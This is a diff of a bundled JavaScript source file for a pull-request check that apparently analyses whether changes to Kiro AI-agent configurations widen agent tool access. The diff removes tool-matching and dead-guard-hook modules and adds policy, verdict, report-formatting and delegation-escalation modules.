-const trustIn = (agent, capability) => selecting(strings(agent.get('allowedTools')), trustedBy(capability));
-
-;// CONCATENATED MODULE: ./lib/src/kiro/server-tools.js
-
-
-
-
-
-
-const toolsOfServer = (name) => matching(`${name}/`, ANY_TEXT);
-const toolGlob = dialect('tool glob', (source) => {
-    const slash = source.indexOf('/') + 1;
-    return /[*?]/.test(source) ? matching(source.slice(0, slash), parseGlobset(source.slice(slash))) : exactly(source);
+/** The strings in a list, or none if it is not a list. */
+const strings = (list) => list?.items.filter((item) => typeof item.value === 'string') ?? [];
+const texts = (list) => strings(list).map((item) => item.text);
+/** An origin under another description. `list` is left empty when it should stand apart from its neighbours. */
+const relabel = (origin, label, list = '') => ({
+    get position() {
+        return origin.position;
+    },
+    get label() {
+        return label();
+    },
+    list,
 });
-/** The tools that `disabled` and `disabledTools` take away. Only V2 reads a glob there. */
-function disabledTools(servers, engine) {
-    return servers.flatMap((server) => {
-        const disabled = server.get('disabled');
-        if (disabled?.value === true)
-            return [clause('absent', toolsOfServer(server.name), disabled)];
-        return strings(server.get('disabledTools')).map((entry) => {
-            const name = `${server.name}/${entry.text}`;
-            return clause('deny', engine === 'v2' ? toolGlob(name).language : exactly(name), entry);
-        });
+/** Members that a later one with the same key overrides. */
+function overridden(root) {
+    return root.descendants().flatMap((node) => {
+        if (!node.isObject || node.children.length === Object.keys(node.value).length)
+            return [];
+        const kept = new Set(node.members);
+        return node.children.filter((child) => !kept.has(child));
     });
 }
-function autoApprovedTools(servers) {
-    return servers.flatMap((server) => strings(server.get('autoApprove')).map((entry) => clause('allow', entry.text === '*' ? toolsOfServer(server.name) : exactly(`${server.name}/${entry.text}`), relabel(entry, () => entry.label, 'autoApprove'))));
+
+;// CONCATENATED MODULE: ./lib/src/policy/team-policy.js
+
+
+
+
+
+
+const POLICY_PATH = '.github/agent-fence.yml';
+const THRESHOLDS = ['low', 'medium', 'high', 'critical', 'never'];
+/** A glob on paths from the repository's root. A folder covers its contents. */
+const repositoryGlob = dialect('repository glob', (source) => anyOf(expandGlob(source.replace(/^\.?\/|\/$/g, '')).map((glob) => matching(parseSegments(glob.split('/')), AND_BELOW))));
+const agentIds = (pattern) => v3Wildcard(pattern).language;
+function waiverOf(node) {
+    const [agent, path] = [node.get('agent'), node.get('path')];
+    const text = (key) => node.get(key)?.text ?? '';
+    return {
+        node,
+        rule: text('rule'),
+        reason: text('reason'),
+        expires: text('expires'),
+        agents: agent && agentIds(agent.text),
+        paths: path && repositoryGlob(path.text).language,
+    };
 }
-/** The key that makes an agent see `mcp.json`, if it is on. */
-const includeMcpJson = (agent) => [agent.first('includeMcpJson', 'useLegacyMcpJson')].find((flag) => flag?.value === true);
-/** What `mcp.json` by itself offers and approves. V2 ignores `autoApprove`, and V3 reads no glob in `disabledTools`. */
-function sharedTools(servers, engines) {
-    const declared = servers.map((server) => ({ language: toolsOfServer(server.name), origin: server }));
-    const underV3 = engines.includes('v3');
-    const disabled = disabledTools(servers, underV3 ? 'v3' : 'v2');
-    const onlyUnderV2 = engines.length > 1
-        ? disabledTools(servers, 'v2').filter((item, index) => item.language !== disabled[index]?.language)
-        : [];
-    return [
-        clause('absent', EVERYTHING, 'There is no such server.', declared),
-        ...disabled,
-        ...(underV3 ? autoApprovedTools(servers) : []),
-        ...onlyUnderV2,
-    ];
+const roleOf = (node) => ({
+    node,
+    name: node.name,
+    agents: anyOf(texts(node.get('agents')).map(agentIds)),
+    ceiling: node.get('ceiling'),
+    iamPolicy: node.get('iamPolicy')?.text.replace(/^\.?\//, ''),
+});
+function policyOf(keys, content, mistakes = []) {
+    const settings = new Map(keys.map((node) => [node.name, node]));
+    const named = texts(settings.get('engines'));
+    const [approvers, selfApproval] = [settings.get('approvers'), settings.get('selfApproval')];
+    return {
+        settings,
+        content,
+        mistakes,
+        engines: ENGINES.filter((engine) => named.length === 0 || named.includes(engine)),
+        failOn: THRESHOLDS.find((threshold) => threshold === settings.get('failOn')?.value),
+        approvers: approvers && texts(approvers).map((login) => login.replace(/^@/, '')),
+        selfApproval: selfApproval && selfApproval.value === true,
+        ignored: anyOf(strings(settings.get('ignore')).map(({ text }) => repositoryGlob(text).language)),
+        levels: new Map(settings.get('rules')?.members.map((node) => [node.name, node])),
+        waivers: settings.get('waivers')?.items.map(waiverOf) ?? [],
+        roles: settings.get('roles')?.members.map(roleOf) ?? [],
+        requireRole: settings.get('requireRole')?.value === true,
+        tests: settings.get('tests')?.items ?? [],
+    };
 }
 
-;// CONCATENATED MODULE: ./lib/src/kiro/v3/tools.js
+;// CONCATENATED MODULE: ./lib/src/policy/verdict.js
+
+/** Where several places set a threshold, the strictest holds. With none, any widening blocks. */
+function strictest(...thresholds) {
+    return THRESHOLDS.find((threshold) => thresholds.includes(threshold)) ?? 'low';
+}
+/** A change to the judge itself, which no threshold excuses. */
+const concernsTheGate = ({ capability }) => capability === 'policy' || capability === 'gate';
+function changeBlocks(change, failOn) {
+    const { direction, severity, approved } = change;
+    if (failOn === 'never' || approved || direction === 'narrower')
+        return false;
+    if (direction === 'unknown' || concernsTheGate(change))
+        return true;
+    return THRESHOLDS.indexOf(severity ?? 'critical') >= THRESHOLDS.indexOf(failOn);
+}
+const findingBlocks = (finding, failOn) => failOn !== 'never' && finding.level === 'error' && finding.introduced && !finding.approved;
+
+;// CONCATENATED MODULE: ./lib/src/report/phrases.js
 
 
 
-
-
-
-
-
-const tools = (capability, ids, tags, oldNames = '') => ids
-    .split(' ')
-    .map((id) => ({ id, capability, tags: tags.split(' '), oldNames: oldNames.split(' ').filter(Boolean) }));
-const V3_TOOLS = [
-    ...tools('fs_read', 'read_file list_directory', 'read @builtin', 'fs_read fsRead'),
-    ...tools('fs_read', 'file_search', 'read @builtin', 'glob'),
-    ...tools('fs_read', 'grep_search', 'read @builtin', 'grep'),
-    ...tools('fs_read', 'code', 'read @builtin'),
-    ...tools('fs_write', 'fs_write fs_append str_replace delete_file', 'write @builtin', 'fs_write fsWrite'),
-    ...tools('shell', 'execute_bash execute_pwsh control_bash_process control_pwsh_process', 'shell @builtin', 'execute_bash execute_cmd executeCmd'),
-    ...tools('web_fetch', 'web_fetch', 'web @builtin'),
-    ...tools('web_search', 'remote_web_search', 'web @builtin', 'web_search'),
-    ...tools('subagent', 'invoke_sub_agent', 'subagent @subagent @subagent-explicit @builtin', 'use_subagent agent_crew'),
-    ...tools('context', 'knowledge', 'context @builtin'),
-    ...tools('diagnostics', 'get_diagnostics', '@builtin'),
-    ...tools('power', 'kiro_powers', '@powers @builtin'),
+/** The verdict and the risk, in one line. */
+function headline(report) {
+    const { direction, blocked, failOn, relevant, mode, approvals } = report;
+    const isApproved = approvals.length > 0 && !blocked;
+    const shown = (items) => items.filter(({ approved }) => isApproved || !approved);
+    const errors = shown(report.findings).filter(({ introduced, level }) => introduced && level === 'error').length;
+    if (mode === 'check')
+        return errors > 0 ? `${blocked ? 'Failed' : 'Report only'}: ${counted(errors, 'error')}` : 'Passed: no errors';
+    const changes = shown(report.changes);
+    const widening = changes.find((change) => change.direction === 'wider');
+    const what = changes.some((change) => change.direction === 'wider' && !concernsTheGate(change))
+        ? 'agent access widens'
+        : 'the gate is loosened';
+    const doubts = changes.filter((change) => change.direction === 'unknown').length;
+    const facts = [
+        ...(widening ? [`${what} (${labelOf(widening)} risk)`] : []),
+        ...(doubts > 0 ? [`${counted(doubts, 'change')} cannot be judged`] : []),
+        ...(errors > 0 ? [counted(errors, 'new error')] : []),
+    ].join(', ');
+    if (blocked)
+        return `Blocked: ${facts}`;
+    if (isApproved)
+        return `Approved: ${facts}`;
+    if (facts !== '')
+        return `${failOn === 'never' ? 'Report only' : `Passed, below the ${failOn} threshold`}: ${facts}`;
+    if (direction === 'narrower')
+        return 'Passed: agent access only narrows';
+    return relevant ? 'Passed: agent access is unchanged' : 'Passed: no Kiro configuration changed';
+}
+/** Who a change is about. Empty for the whole root workspace. */
+function subjectOf({ agents, workspace }) {
+    return [codes(agents), ...(workspace === '' ? [] : [`in ${text_code(`${workspace}/`)}`])].filter(Boolean).join(' ');
+}
+const PLURALS = [
+    [/^is /, 'are '],
+    [/^has /, 'have '],
+    [/^no longer has /, 'no longer have '],
+    [/^(no longer )?(fall|start|run|connect|load|lose|move|pin)s /, '$1$2 '],
+    [/ it tries /, ' they try '],
 ];
-const OTHER_V3_SELECTORS = ['spec', '@mcp', 'disclose_context', 'get_process_output', 'list_processes'];
-const toolsOf = memoize((capability) => V3_TOOLS.filter((tool) => tool.capability === capability));
-const selectorGlob = memoize((selector) => parseWildcard(selector, { question: true }));
-function selects(selector, tool) {
-    const name = selector.replace(/^@builtin\/(?=.)/, '');
-    return tool.tags.includes(name) || matches(selectorGlob(name), tool.id);
+const predicateOf = ({ agents, summary }) => agents.length > 1 ? PLURALS.reduce((text, [singular, plural]) => text.replace(singular, plural), summary) : summary;
+function sentenceOf(change, emphasize = (text) => text) {
+    const subject = subjectOf(change);
+    if (change.agent !== null)
+        return `${emphasize(subject)} ${predicateOf(change)}`;
+    return capitalized(subject === '' ? change.summary : `${subject}, ${change.summary}`);
 }
-const offers = (selector, tool) => selects(selector, tool) || tool.oldNames.includes(selector.replace(/^@builtin\//, ''));
-function selectedMcpTools(selector) {
-    if (selector === '*' || selector === '@mcp')
-        return EVERYTHING;
-    const [, server, name] = /^@([^/]+)(?:\/(.*))?$/s.exec(selector) ?? [];
-    if (server === undefined || V3_TOOLS.some((tool) => tool.tags.includes(`@${server}`)))
-        return NOTHING;
-    if (!name && !/[*?]/.test(server))
-        return toolsOfServer(server);
-    return matching(selectorGlob(`${server}/${name === undefined || name === '' ? '*' : name}`));
-}
-const selectedAgents = (selector) => selector.startsWith('subagent/') ? matching(selectorGlob(selector.slice('subagent/'.length))) : NOTHING;
-/** The entries of `tools`, which front matter may give as one string with commas. */
-function selectorsIn(list) {
-    if (typeof list?.value !== 'string')
-        return strings(list).map((node) => ({ text: node.text, node }));
-    return list.text
-        .split(',')
-        .map((text) => ({ text: text.trim(), node: list }))
-        .filter(({ text }) => text !== '');
-}
-const offering = memoize((capability) => memoize((selector) => {
-    if (capability === 'mcp')
-        return selectedMcpTools(selector);
-    if (toolsOf(capability).some((tool) => offers(selector, tool)))
-        return EVERYTHING;
-    return capability === 'subagent' ? selectedAgents(selector) : NOTHING;
-}));
-function offersIn(list, capability) {
-    if (typeof list?.value !== 'string')
-        return selecting(strings(list), offering(capability));
-    const language = anyOf(selectorsIn(list).map(({ text }) => offering(capability)(text)));
-    return language === NOTHING ? [] : [{ language, origin: list }];
-}
-/** A capability goes only when every tool for it that `tools` selects is excluded. */
-function exclusions(list, excluded, capability) {
-    const absent = ({ language, origin }) => clause('absent', language, origin);
-    if (capability === 'mcp')
-        return selecting(excluded, selectedMcpTools).map(absent);
-    const selectors = selectorsIn(list).map(({ text }) => text);
-    const offered = toolsOf(capability).filter((tool) => selectors.some((selector) => offers(selector, tool)));
-    const [last, ...others] = offered.map((tool) => excluded.find((entry) => selects(entry.text, tool)));
-    if (last && others.every(Boolean))
-        return [
-            clause('absent', EVERYTHING, relabel(last, () => last.label)),
-        ];
-    // `invoke_sub_agent` can start any agent, so excluding one agent's own tool counts only without it.
-    const startsAny = selectors.some((selector) => ['*', '@builtin', 'invoke_sub_agent'].includes(selector));
-    return capability === 'subagent' && !startsAny ? selecting(excluded, selectedAgents).map(absent) : [];
-}
-const NEEDS_NO_TOOL = ['skill', 'sandbox_network', 'workflow', 'sessions'];
-/** The clauses that refuse what an agent has no tool for. */
-function toolGate(agent, capability, toolsKey) {
-    if (NEEDS_NO_TOOL.includes(capability))
-        return [];
-    const list = agent.get(toolsKey);
-    const flag = capability === 'mcp' ? includeMcpJson(agent) : capability === 'power' ? agent.get('includePowers') : undefined;
-    const flagged = flag?.value === true ? [{ language: EVERYTHING, origin: flag }] : [];
-    const excluded = strings(agent.get('excludedTools'));
+/** What caused a change, and where it holds. What `said` holds about the same agent is not said again. */
+function detailOf(change, report, said = new Set()) {
+    const once = (sentence) => {
+        const key = `${subjectOf(change)} ${sentence}`;
+        if (said.has(key))
+            return '';
+        said.add(key);
+        return sentence;
+    };
+    const isPartial = change.agent !== null &&
+        !change.location.path.endsWith('.md') &&
+        change.engines.length < Object.keys(report.tool.kiro).length;
     return [
-        unlessOffered([...offersIn(list, capability), ...flagged]),
-        ...(excluded.length > 0 ? exclusions(list, excluded, capability) : []),
-    ];
+        change.detail,
+        isPartial && change.capability !== 'agent' ? `Under the ${listed(change.engines)} engine only.` : '',
+        once(change.context),
+        once(change.reachedBy.length > 0 ? `Can be started by ${codes(change.reachedBy)}.` : ''),
+    ]
+        .filter(Boolean)
+        .join(' ');
 }
-
-;// CONCATENATED MODULE: ./lib/src/kiro/matchers.js
-
-
-
-
-
-
-
-
-
-// Hooks of both engines are matched on V3's tool ids, so that a migrated guard compares with its old form.
-const V3_IDS_OF_V2_TOOLS = {
-    fs_read: ['read_file', 'list_directory'],
-    grep: ['grep_search'],
-    glob: ['file_search'],
-    code_search: ['code'],
-    aws: ['use_aws'],
+const examplesOf = ({ example, moreExamples }) => (example ? [example, ...moreExamples] : []);
+const ACTION_WORDS = {
+    shell: '',
+    fs_read: 'read ',
+    fs_write: 'write ',
+    code_edit: 'edit ',
+    code_search: 'read ',
+    grep: 'grep ',
+    glob: 'list ',
+    web_fetch: 'fetch ',
+    subagent: 'start ',
+    mcp: 'call ',
+    aws: 'aws ',
+    sandbox_network: 'reach ',
+    iam: '',
+    command: '',
+    server: '',
+    setting: '',
 };
-const matchers_idsOf = (capability) => V3_IDS_OF_V2_TOOLS[capability] ?? V3_TOOLS.filter((tool) => tool.capability === capability).map(({ id }) => id);
-const TOOL_IDS = unique([
-    'execute_bash',
-    'fs_write',
-    ...V3_TOOLS.map(({ id }) => id),
-    'use_aws',
-    ...OTHER_V2_TOOLS,
-]);
-const mcpTools = lazy(() => matching(wholeRegex('mcp_[^_\\s].*_\\S+')));
-const allTools = lazy(() => anyOf([...TOOL_IDS.map(exactly), mcpTools()]));
-function mcpSelector(selector) {
-    const [, server, tool = '*'] = /^@([^/]+)(?:\/(.+))?$/s.exec(selector.toLowerCase()) ?? [];
-    if (server === undefined || server === 'builtin')
-        return NOTHING;
-    return allOf([mcpTools(), server === 'mcp' ? EVERYTHING : matching(selectorGlob(`mcp_${server}_${tool}`))]);
+function actionOf({ capability, resource }) {
+    return resource === '*' ? text_code(capability) : `${ACTION_WORDS[capability] ?? `${capability} `}${text_code(resource)}`;
 }
-/** A name, a glob or an `@` selector; never a regex. */
-const v2Matcher = dialect('V2 matcher', (source) => {
-    if (source === '*')
-        return allTools();
-    const fits = (name) => source === '@builtin' || contains(v2Name(source.replace(/^@builtin\//, '')).language, name);
-    const named = Object.entries(V2_TOOLS).filter(([, tool]) => tool.spellings.some(fits));
-    const ids = [...named.flatMap(([capability]) => matchers_idsOf(capability)), ...OTHER_V2_TOOLS.filter(fits)];
-    return anyOf([...ids.map(exactly), mcpSelector(source)]);
-});
-/** An unanchored JavaScript regex. It is only compiled by the runtime, never run on it. */
-const jsRegex = dialect('JavaScript regex', (source) => {
-    try {
-        RegExp(source);
+const labelOf = ({ direction, severity }) => direction === 'wider' ? (severity ?? direction) : direction;
+/** Names what Kiro is not known to read. Empty if there is nothing. */
+function notAnalysedText({ notAnalysed }) {
+    const items = [
+        ...groupBy(notAnalysed, ({ what, location }) => (what === 'the file' ? location.path : what)).values(),
+    ].map((group) => {
+        const [{ what, location }] = group;
+        const others = new Set(group.map((item) => item.location.path)).size - 1;
+        return what === 'the file'
+            ? text_code(location.path)
+            : `${what} in ${text_code(location.path)}${others > 0 ? ` and ${counted(others, 'other file')}` : ''}`;
+    });
+    return items.length > 0
+        ? `Not analysed, since Kiro is not known to read ${items.length > 1 ? 'them' : 'it'}: ${listed(items, 8)}.`
+        : '';
+}
+function colophon({ tool }) {
+    const engines = Object.entries(tool.kiro).map(([engine, version]) => `${engine} as in ${version}`);
+    return `${tool.name} ${tool.version} · models Kiro's engine ${engines.join(', and ')}`;
+}
+/** A path for a URL. It also encodes what would end a Markdown link. */
+const encodePath = (path) => encodeURIComponent(path.toWellFormed())
+    .replaceAll('%2F', '/')
+    .replace(/[!'()*]/g, (character) => `%${character.charCodeAt(0).toString(16)}`);
+/** What a pull request must be told about: what it introduces, and edits of its that do nothing. */
+const isNews = ({ introduced, ineffectiveEdit }) => introduced || ineffectiveEdit;
+const findingMessage = ({ introduced, ineffectiveEdit, message }) => ineffectiveEdit && !introduced ? `This edit changes nothing. ${message}` : message;
+
+;// CONCATENATED MODULE: ./lib/src/report/annotations.js
+
+
+/** GitHub shows no more than this many of each level for a step. */
+const MOST_OF_A_LEVEL = 10;
+function changeMessage(change, report) {
+    const examples = examplesOf(change)
+        .slice(0, 3)
+        .map((example) => `For example, ${actionOf(example)}: ${example.shift.join(' → ')}.`);
+    return [`${sentenceOf(change)}.`, ...examples, detailOf(change, report)].filter(Boolean).join('\n');
+}
+/** The worst first. */
+function annotationsOf(report) {
+    const annotations = [
+        ...report.changes
+            .filter(({ direction }) => direction !== 'narrower')
+            .map((change) => ({
+            level: change.blocking ? 'error' : change.approved ? 'notice' : 'warning',
+            title: change.direction === 'wider' ? `Agent access widens (${labelOf(change)})` : 'Change cannot be judged',
+            message: changeMessage(change, report),
+            location: change.location,
+        })),
+        ...report.findings.filter(isNews).map((finding) => ({
+            level: finding.level === 'error' && !finding.blocking ? 'warning' : finding.level,
+            title: finding.rule,
+            message: findingMessage(finding),
+            location: finding.location,
+        })),
+    ];
+    return [...groupBy(annotations, ({ level }) => level).values()].flatMap((group) => group.slice(0, MOST_OF_A_LEVEL));
+}
+
+;// CONCATENATED MODULE: ./lib/src/report/json.js
+/** JSON that is also safe to print in a terminal or a runner's log. It parses to the same value. */
+function toJson(value) {
+    const escape = (unit) => `\\u${unit.charCodeAt(0).toString(16).padStart(4, '0')}`;
+    return JSON.stringify(value, null, 2).replace(/[\x7f-\x9f\u200b-\u200f\u2028-\u202e\u2060-\u2069]|#(?=#\[)/g, escape);
+}
+
+;// CONCATENATED MODULE: ./lib/src/access/model.js
+const SEVERITIES = ['low', 'medium', 'high', 'critical'];
+const severityRank = (severity) => (severity ? SEVERITIES.indexOf(severity) : -1);
+const agentsIn = ({ rosters }) => rosters.flatMap(({ agents }) => [...agents.values()]);
+/** Every hook and server, of the workspace and of its agents. */
+const launchesIn = (workspace) => [workspace, ...agentsIn(workspace)].flatMap(({ hooks, servers }) => [...hooks, ...servers]);
+
+;// CONCATENATED MODULE: ./lib/src/compare/change.js
+
+/** The worst first. */
+const DIRECTIONS = ['wider', 'unknown', 'narrower', 'same'];
+const locate = (origin, side) => ({ ...origin.position, side });
+const lineOf = ({ side, path, line }) => `${side} ${path} ${line}`;
+const spotOf = (location) => `${lineOf(location)}:${location.column}`;
+const worstDirection = (changes) => DIRECTIONS.find((direction) => changes.some((change) => change.direction === direction)) ?? 'same';
+/** Sorts the worst first. What cannot be judged comes after high widenings. */
+function byImportance(a, b) {
+    const weight = ({ direction, severity }) => direction === 'wider' ? severityRank(severity ?? 'low') : direction === 'unknown' ? 1.5 : -1;
+    return weight(b) - weight(a);
+}
+
+;// CONCATENATED MODULE: ./lib/src/report/markdown.js
+
+
+
+
+
+
+const ROWS_IN_VIEW = 6;
+const EXAMPLES_IN_ROW = 3;
+const FINDINGS_IN_VIEW = 3;
+const ICONS = {
+    critical: '🔴',
+    high: '🟠',
+    medium: '🟡',
+    low: '⚪',
+    unknown: '❔',
+    error: '❌',
+    warning: '⚠️',
+    notice: 'ℹ️',
+};
+/** A bare `|` ends a cell even inside a code span. */
+const tableRow = (cells) => `| ${cells.map((cell) => cell.replaceAll('|', '\\|')).join(' | ')} |`;
+const table = (headings, rows) => [tableRow(headings), tableRow(headings.map(() => '---')), ...rows].join('\n');
+const ruleLink = (rule) => `[${rule}](${docsUrl(`rules/${rule}.md`)})`;
+const folded = (title, body) => `<details><summary>${title}</summary>\n\n${body}\n\n</details>`;
+class Writer {
+    report;
+    options;
+    room;
+    /** How many items were left out for want of room. */
+    omitted = 0;
+    #said = new Set();
+    #rowPlaces;
+    #errorsInRows;
+    constructor(report, options, room) {
+        this.report = report;
+        this.options = options;
+        this.room = room;
+        const rows = report.changes.filter(({ direction, approved }) => direction === 'wider' && !approved);
+        this.#rowPlaces = new Set(rows.flatMap(({ location, otherLocations }) => [location, ...otherLocations]).map(spotOf));
+        this.#errorsInRows = groupBy(report.findings.filter((finding) => finding.introduced && this.isShownInRow(finding)), ({ location }) => spotOf(location));
     }
-    catch {
-        throw new InvalidPattern('it is not a valid regex');
+    #link(location, onceMerged = false) {
+        const name = text_code(`${external_node_path_namespaceObject.posix.basename(location.path)}:${location.line}`, 48);
+        const place = this.options.urlOf
+            ? `[${name}](${this.options.urlOf(location, onceMerged)})`
+            : text_code(`${location.path}:${location.line}`);
+        return location.side === 'base' ? `${place} (base)` : place;
     }
-    if (/\\[AzpPaU<>]|\[[^\]]*(\[|&&|--|~~)|\[\^?\]/.test(source))
-        throw new UnprovablePattern('it uses syntax that differs between regex engines');
-    try {
-        return matching(parseRegex(source));
+    /** An error about the very line that a row points at is named in that row. */
+    isShownInRow({ level, location, example, ineffectiveEdit }) {
+        return level === 'error' && example !== undefined && !ineffectiveEdit && this.#rowPlaces.has(spotOf(location));
     }
-    catch (error) {
-        throw error instanceof InvalidPattern ? new UnprovablePattern(error.message) : error;
+    within(share, write) {
+        if (this.room === Infinity)
+            return write();
+        const kept = this.room * (1 - share);
+        this.room -= kept;
+        const written = write();
+        this.room = Math.max(0, this.room) + kept;
+        return written;
     }
-});
-/** A regex on the tool id. With no regex syntax in it, it is also a selector. */
-const v3Matcher = dialect('V3 matcher', (source) => {
-    const { language, error } = jsRegex(source);
-    const asRegex = allOf([allTools(), language]);
-    if (source === '*')
-        return allTools();
-    if (!/[\\^$()[\]{}|+]/.test(source)) {
-        return anyOf([
-            asRegex,
-            ...V3_TOOLS.filter((tool) => selects(source, tool)).map(({ id }) => exactly(id)),
-            mcpSelector(source),
+    /** Lines for as many items as there is room for. Callers ask in order of importance. */
+    #fit(items, render) {
+        const lines = [];
+        for (const item of items) {
+            const line = this.room > 0 ? render(item) : '';
+            this.room -= Buffer.byteLength(line) + 1;
+            if (this.room > 0)
+                lines.push(line);
+            else
+                this.omitted++;
+        }
+        return lines;
+    }
+    #row(change) {
+        const examples = examplesOf(change);
+        const shown = examples.slice(0, EXAMPLES_IN_ROW);
+        const actions = [...groupBy(shown, ({ shift }) => shift.join()).values()].map((group) => `${group.map(actionOf).join(', ')}<br>${group[0].shift[0]} → **${group[0].shift[1]}**`);
+        const errors = (this.#errorsInRows.get(spotOf(change.location)) ?? []).map(({ rule }) => `❌&nbsp;${ruleLink(rule)}`);
+        const detail = [detailOf(change, this.report, this.#said), ...errors].filter(Boolean).join(' ');
+        const label = labelOf(change);
+        return tableRow([
+            ...(change.direction === 'narrower' ? [] : [`${ICONS[label] ?? ''}&nbsp;${label}`]),
+            sentenceOf(change, (text) => `**${text}**`) + (detail === '' ? '' : `<br><sub>${detail}</sub>`),
+            actions.join('<br>') +
+                (examples.length > shown.length ? ` <sub>and ${examples.length - shown.length} more</sub>` : ''),
+            this.#link(change.location, change.onceMerged) +
+                (change.otherLocations.length > 0 ? ` +${change.otherLocations.length}` : ''),
         ]);
     }
-    if (error !== undefined)
-        throw new InvalidPattern(error);
-    return asRegex;
-});
-const fileGlob = dialect('hook glob', (source) => source.startsWith('!')
-    ? unprovable('hook glob', source, 'a leading `!` has no documented meaning')
-    : anyOf(expandGlob(source.replace(/^\.\//, '')).map((glob) => matching(parseSegments(glob.split('/'))))));
-const extensionOf = (extension) => matching(ANY_TEXT, `.${extension}`);
-
-;// CONCATENATED MODULE: ./lib/src/rules/support/missing-scripts.js
-const NOT_COMMITTED = /^\.\.|[$%{*]|(^|\/)(dist|build|out|target|bin|node_modules|\.?venv|vendor)\//;
-/** The script that a command plainly names, if neither it nor any other that the command may mean is there. */
-function missingScript({ scripts }, { workspace }) {
-    if (scripts.some((script) => workspace.script(script).id !== ''))
-        return undefined;
-    return scripts.find(({ path, entry, guessed }) => entry === undefined && !guessed && /\.\w+$|\//.test(path) && !NOT_COMMITTED.test(path))?.path;
-}
-
-;// CONCATENATED MODULE: ./lib/src/rules/dead-guard.js
-
-
-
-
-const firesOnAny = (hook, ids) => ids.some((id) => contains(hook.fires, id));
-/** The built-in tools that a word names under either engine. */
-const toolsNamed = (word) => TOOL_IDS.filter((id) => contains(v2Matcher(word).language, id) || (word === 'web' && contains(v3Matcher(word).language, id)));
-function matcherFault(hook, { solver }) {
-    const matcher = hook.matcher?.label ?? '';
-    if (hook.matcherError !== undefined)
-        return { message: `${matcher} does not compile, so the guard never fires.` };
-    if (hook.fires === NOTHING || solver.isEmpty(hook.fires)) {
-        return {
-            message: `${matcher} matches no tool, so the guard never fires. In a V2 agent a matcher is one name or glob, never a regex: write a hook for each tool.`,
-        };
-    }
-    const words = hook.matcherText.match(/(?<![@/\w])\w+(?![/\w])/g) ?? [];
-    const missed = words.find((word) => toolsNamed(word).length > 0 && !firesOnAny(hook, toolsNamed(word)));
-    if (missed === undefined)
-        return undefined;
-    const message = `${text_code(missed)} in ${matcher} names no tool there, so the guard never fires for it. Write ${text_code(toolsNamed(missed)[0] ?? '')}, or a tag such as \`shell\` on its own.`;
-    return { message, level: firesOnAny(hook, TOOL_IDS) ? 'warning' : 'error' };
-}
-function exitsWithOne(hook, { workspace }) {
-    const text = [hook.target, ...hook.scripts.map((script) => workspace.script(script).text)].join('\n');
-    return (/\bexit[ (]1\b/.test(text) && !/\bexit[ (]+(2|"?\$)|ermissionDecision|decision|^\s*(source|\.|exec) /m.test(text));
-}
-const deadGuard = {
-    id: 'dead-guard',
-    level: 'error',
-    summary: 'A hook that should check tool calls can never block one.',
-    launch(hook, scope) {
-        if (!('guard' in hook) || !hook.guard)
-            return [];
-        const fault = matcherFault(hook, scope);
-        if (fault)
-            return [{ ...fault, origin: hook.matcher ?? hook.origin, key: `matcher ${hook.target}` }];
-        const script = missingScript(hook, scope);
-        const about = (problem) => ({ origin: hook.origin, message: `${capitalized(hook.title)} ${problem}` });
-        if (script !== undefined)
-            return [
-                {
-                    ...about(`runs ${text_code(script)}, which is not in the repository. A guard that fails to start lets the call through.`),
-                    key: script,
-                },
-            ];
-        if (!exitsWithOne(hook, scope))
-            return [];
-        return [
-            {
-                ...about('exits with 1, but only 2 blocks a call. Write `exit 2`.'),
-                key: `exit ${hook.target}`,
-                level: 'warning',
-            },
+    changes(changes, inView, title) {
+        const isLoss = changes.every(({ direction }) => direction === 'narrower');
+        const headings = [
+            ...(isLoss ? ['Who loses what'] : ['Risk', 'Who gains what']),
+            'Before&nbsp;→&nbsp;after',
+            'Where',
         ];
-    },
-};
-
-;// CONCATENATED MODULE: ./lib/src/access/delegation.js
-
-
-
-
-
-const startableIn = memoizeWeakly(() => new Map());
-/** The agents with an id in a language. A built-in delegate is set up like the default agent. */
-function agentsNamedBy(roster, ids) {
-    if (ids === NOTHING)
-        return [];
-    return cached(startableIn(roster), ids, () => [
-        ...[...roster.agents.values()].filter(({ id }) => contains(ids, id)),
-        ...(roster.builtInDelegates.some((id) => !roster.agents.has(id) && contains(ids, id)) ? [roster.fallback] : []),
-    ]);
-}
-/** Every agent that this one can start, directly or through others, with or without asking. */
-function delegatesOf(roster, agent) {
-    const direct = possible(agent.access('subagent'));
-    if (!roster.delegatesInherit || direct === NOTHING || direct === EVERYTHING)
-        return agentsNamedBy(roster, direct);
-    const session = possible(rulesOf(agent.access('subagent')));
-    const [hops, reached] = [new Set([direct]), new Set()];
-    for (const ids of hops) {
-        for (const delegate of agentsNamedBy(roster, ids)) {
-            if (!reached.has(delegate))
-                hops.add(allOf([session, possible(delegate.access('subagent'))]));
-            reached.add(delegate);
-        }
+        return this.#split(this.#fit(changes, (change) => this.#row(change)), inView, title, (rows) => table(headings, rows));
     }
-    return [...reached];
-}
-/** The session's rules decide. The delegate brings its tools, its denies and its asks, but none of its allows. */
-function inherited(session, delegate) {
-    const atRank = (policy, rank) => unordered(policy).filter(({ decision }) => RANK[decision] === rank);
-    return [
-        ...atRank(delegate, RANK.deny),
-        ...atRank(session, RANK.deny),
-        ...atRank(delegate, RANK.forcedAsk),
-        ...session,
-    ];
-}
-/** What some delegates can do when an agent with this access starts them. */
-function throughDelegates(roster, parent, delegates, capability) {
-    if (delegates.length === 0)
-        return NO_ACCESS;
-    if (!roster.delegatesInherit)
-        return capability === 'subagent' ? NO_ACCESS : mostOf(delegates.map(({ access }) => access(capability)));
-    const session = rulesOf(parent(capability));
-    if (possible(roster.fallback.access(capability)) === NOTHING)
-        return NO_ACCESS;
-    if (delegates.includes(roster.fallback))
-        return session;
-    return mostOf(delegates.map(({ access }) => inherited(session, access(capability))));
-}
-const RISKY = ['shell', 'fs_write', 'fs_read', 'web_fetch', 'aws'];
-const worstFirst = (a, b) => severityRank(b.severity) - severityRank(a.severity);
-/** The agents that `after` starts without asking and that then do, unprompted, something risky that neither version could itself. */
-function escalations(roster, before, after) {
-    const starts = unprompted(after.access('subagent'));
-    const probes = RISKY.flatMap(risksOf)
-        .sort(worstFirst)
-        .map((risk) => {
-        const own = anyOf([before, after].map(({ access }) => unprompted(access(risk.capability))));
-        return {
-            risk,
-            resources: (risk.proof.length > 0 ? risk.proof : risk.examples).filter((resource) => !contains(own, resource)),
-        };
-    });
-    return agentsNamedBy(roster, starts)
-        .filter((delegate) => delegate !== roster.fallback || roster.delegatesInherit)
-        .flatMap((delegate) => {
-        const reach = memoize((capability) => unprompted(throughDelegates(roster, after.access, [delegate], capability)));
